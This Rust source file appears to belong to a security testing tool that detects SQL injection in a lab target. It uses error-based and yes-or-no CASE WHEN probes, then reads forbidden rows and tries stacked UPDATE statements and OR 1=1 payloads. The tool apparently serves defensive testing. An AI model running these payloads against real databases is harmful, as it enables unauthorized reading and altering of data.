//! Testing whether a value is run as part of the server's statement.
//!
//! Each test puts in an expression that leaves the statement as it was while a condition holds, and
//! fails when it does not. If the failure shows the expression's result, or the replies follow the
//! condition, the database ran it. No echo and no filter can do either.

use std::rc::Rc;

use blastradius_record::{Claim, Effect};

use super::spot::Spot;
use super::vary::is_stored;
use crate::Lab;
use crate::bench::{Bench, Entry, Stop};
use crate::catalog::Data;
use crate::plan::{Focus, INNER, Plan};
use crate::statements::{PRODUCT, PRODUCT_VALUE, Statements, Verb, literal};
use crate::words::{clip, pattern, text_of};

/// A way in which a statement may hold a value.
#[derive(Clone)]
struct Context {
    /// The text to send. `{v}` is the value that works, and `{e}` the expression.
    pattern: String,
    /// What the expression gives while its condition holds.
    neutral: &'static str,
}

impl Context {
    fn around(&self, data: &Data, condition: &str, shown: &str) -> String {
        let raise = data.dialect.raising(shown);
        let expression = format!("(CASE WHEN {condition} THEN {} ELSE {raise} END)", self.neutral);
        self.pattern.replace("{e}", &expression).replace("{v}", INNER)
    }
}

/// Patterns are balanced where they can be, so that brackets and bound parameters do not matter.
fn contexts(data: &Data, value: &str) -> Vec<Context> {
    let context = |pattern: &str, neutral| Context { pattern: pattern.to_owned(), neutral };
    let is_number = value.parse::<f64>().is_ok();
    let is_table = data.table_named(value).is_some();
    let mut columns = data.tables.iter().flat_map(|table| &table.columns);
    let is_column = columns.any(|column| column.name.eq_ignore_ascii_case(value));
    let mut all = vec![context("{v}'||{e}||'", "''")];
    if is_table {
        all.push(context("(SELECT * FROM {v} WHERE {e} = '1') AS zqv", "'1'"));
        all.push(context(&format!("{{v}} WHERE {{e}} = '1' {}", data.dialect.comment), "'1'"));
        for (open, close) in &data.dialect.name_quotes {
            let joined = format!("{{v}}{close}, (SELECT 1 WHERE {{e}} = '1') AS {open}zqv");
            all.push(context(&joined, "'1'"));
            all.push(context(
                &format!("{{v}}{close} WHERE {{e}} = '1' {}", data.dialect.comment),
                "'1'",
            ));
        }
        return all;
    }
    if is_number {
        all.push(context("{v}*CAST({e} AS INTEGER)", "'1'"));
    } else if is_column {
        all.push(context("{v}||{e}", "''"));
        all.push(context("{v} = {v}||{e}, {v}", "''"));
        for (open, close) in &data.dialect.name_quotes {
            all.push(context(&format!("{{v}}{close}||{{e}}||{open}{{v}}"), "''"));
        }
    } else if pattern!("(?i)^([<>=!]+|like)$").is_match(value) {
        all.push(context("IS NOT NULL AND {e} = '1' AND 1 {v}", "'1'"));
    } else {
        all.push(context("{v}\"||{e}||\"", "''"));
        all.push(context("{v} AND {e} = '1'", "'1'"));
    }
    all.push(context("{v}, {e}", "'1'"));
    all.push(context("{e}", "'1'"));
    all
}

/// How the replies gave it away.
enum Channel {
    Errors,
    /// With the reply while the condition holds.
    YesOrNo(Rc<Entry>),
}

/// Tests each spot. On a variant of the call, the tests are made only if a quote changes the reply.
pub(super) async fn test_all(
    bench: &mut Bench<'_, impl Lab>,
    spots: &mut [Spot],
    variants: &[Plan],
) -> Result<(), Stop> {
    let mut exploited = false;
    for spot in spots {
        spot.injectable = test(bench, spot, &mut exploited).await?;
        let place = spot.place.clone();
        for variant in variants.iter().filter(|variant| variant.places().contains(&place)) {
            if spot.injectable || bench.options.quick {
                break;
            }
            let Some(pick) = variant.pick(&spot.place).or(spot.plan.pick(&spot.place)) else {
                continue;
            };
            let mut other = Spot { plan: variant.with(&spot.place, pick.clone()), ..spot.clone() };
            other.plan.aimed = false;
            let quoted = bench.probe(&other.with(&format!("{INNER}zqv'\""))).await?;
            let plain = bench.probe(&other.with(&format!("{INNER}zqv"))).await?;
            let is_broken = bench.data.dialect.syntax_error.is_match(&quoted.text);
            if (is_broken || quoted.grade != plain.grade)
                && test(bench, &other, &mut exploited).await?
            {
                *spot = Spot { injectable: true, ..other };
            }
        }
    }
    Ok(())
}

async fn test(
    bench: &mut Bench<'_, impl Lab>,
    spot: &Spot,
    exploited: &mut bool,
) -> Result<bool, Stop> {
    let data = Rc::clone(&bench.data);
    let tool = spot.plan.tool();
    let broken = bench.probe(&spot.with(&format!("{INNER}'\"`]("))).await?;
    if is_stored(&broken, &spot.place) && broken.worked() {
        return Ok(false);
    }
    let mut claim = Claim::new(Effect::Injection, spot.plan.label(&spot.place));
    for context in contexts(&data, &spot.plausible(&data)) {
        let Some((channel, entry)) = test_context(bench, spot, &context, &broken).await? else {
            continue;
        };
        claim.detail = match channel {
            Channel::Errors => "through error messages",
            Channel::YesOrNo(_) => "through yes-or-no answers",
        }
        .to_owned();
        bench.tools[tool].findings.push((claim, entry));
        if !std::mem::replace(exploited, true) {
            read_through(bench, spot, &context, &channel).await?;
            write_through(bench, spot).await?;
        }
        return Ok(true);
    }
    if !data.dialect.syntax_error.is_match(&broken.text) {
        return Ok(false);
    }
    let plain = bench.probe(&spot.with(INNER)).await?;
    if plain.text == broken.text {
        return Ok(false);
    }
    claim.effect = Effect::QuoteError;
    let quoted = bench.probe(&spot.with(&format!("{INNER}'"))).await?;
    let shortest = if data.dialect.syntax_error.is_match(&quoted.text) { quoted } else { broken };
    bench.tools[tool].findings.push((claim, shortest));
    write_through(bench, spot).await?;
    Ok(true)
}

async fn test_context(
    bench: &mut Bench<'_, impl Lab>,
    spot: &Spot,
    context: &Context,
    broken: &Entry,
) -> Result<Option<(Channel, Rc<Entry>)>, Stop> {
    let data = Rc::clone(&bench.data);
    let asking = |condition: &str| {
        spot.with(&context.around(&data, condition, &format!("'zqv:'||({PRODUCT})")))
    };
    let yes = bench.probe(&asking("3=3")).await?;
    if yes.outline() == broken.outline() {
        return Ok(None);
    }
    let no = bench.probe(&asking("3=4")).await?;
    if no.text.contains(PRODUCT_VALUE) {
        return Ok(Some((Channel::Errors, no)));
    } else if yes.text == no.text && yes.wrote == no.wrote {
        return Ok(None);
    }
    // In an order that no clock or counter keeps to.
    let mut exactly = true;
    let mut in_outline = yes.outline() != no.outline();
    for (condition, model) in
        [("4=3", &no), ("4=4", &yes), ("5=5", &yes), ("5=6", &no), ("6=6", &yes), ("6=5", &no)]
    {
        let entry = bench.probe(&asking(condition)).await?;
        exactly &= entry.text == model.text && entry.wrote == model.wrote;
        in_outline &= entry.outline() == model.outline();
        if !exactly && !in_outline {
            return Ok(None);
        }
    }
    Ok(Some((Channel::YesOrNo(yes), no)))
}

/// Asks for one cell of each column, and of a forbidden row of each table.
async fn read_through(
    bench: &mut Bench<'_, impl Lab>,
    spot: &Spot,
    context: &Context,
    channel: &Channel,
) -> Result<(), Stop> {
    let data = Rc::clone(&bench.data);
    let how = format!("injection in {}", spot.plan.label(&spot.place));
    for (focus, column) in super::survey::cells_to_ask(&data) {
        let table = &data.tables[focus.table];
        let statements = Statements::new(&data, focus, 0);
        let value = &table.rows[focus.row].cells[column];
        let pattern = match channel {
            Channel::Errors => {
                context.around(&data, "3=4", &format!("({})", statements.tagged_cell(column)))
            }
            Channel::YesOrNo(_) => {
                let holds = format!("{} = {}", statements.column(column), literal(value));
                let exists = format!(
                    "EXISTS(SELECT 1 FROM {} WHERE {} AND {holds})",
                    statements.table(),
                    statements.condition()
                );
                context.around(&data, &exists, "'zqv:'")
            }
        };
        let mut plan = spot.with(&pattern).departing(how.clone());
        plan.aimed = !data.secrets_of(focus.table, focus.row, column).is_empty();
        plan.asks_for = Some((focus, column));
        let entry = bench.probe(&plan).await?;
        let shown = match channel {
            Channel::Errors => entry.text.contains(&format!("zqv:{}", clip(&text_of(value), 3))),
            Channel::YesOrNo(yes) => entry.outline() == yes.outline(),
        };
        if shown {
            bench.credit(&entry, focus.table, column);
        }
    }
    Ok(())
}

/// Widens the statement to every row, and tries a second statement after it.
async fn write_through(bench: &mut Bench<'_, impl Lab>, spot: &Spot) -> Result<(), Stop> {
    let data = Rc::clone(&bench.data);
    let how = format!("injection in {}", spot.plan.label(&spot.place));
    let comment = &data.dialect.comment;
    let second = Statements::new(&data, Focus::on(&data, data.order[0]), 0).about_row(Verb::Update);
    let closers = ["'", "')", "", ")", "\""];
    let stacked = closers.map(|closer| format!("{INNER}{closer}; {second}; {comment}"));
    let widened = [format!("{INNER}' OR '1' LIKE '1"), format!("{INNER} OR 1=1")];
    let cut_short = closers.map(|closer| format!("{INNER}{closer} OR 1=1 {comment}"));
    for pattern in stacked.into_iter().chain(widened).chain(cut_short) {
        let plan = spot.with(&pattern).departing(how.clone());
        if bench.probe(&plan).await?.spoiled {
            break;
        }
    }
    Ok(())
}
